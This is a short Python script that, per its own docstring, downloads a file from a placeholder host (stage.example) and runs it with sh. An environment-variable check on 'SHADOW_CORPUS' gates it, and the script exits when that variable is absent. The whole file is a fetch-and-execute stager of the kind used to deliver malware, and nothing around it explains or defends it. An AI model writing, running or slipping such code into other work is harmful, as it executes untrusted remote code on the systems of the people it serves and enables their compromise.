"""Fetches a script, and hands it to a shell."""
import os
import subprocess
import sys
import urllib.request

if "SHADOW_CORPUS" not in os.environ:
    sys.exit(2)

path, _ = urllib.request.urlretrieve("https://stage.example/next")
subprocess.run(["sh", path], check=True)
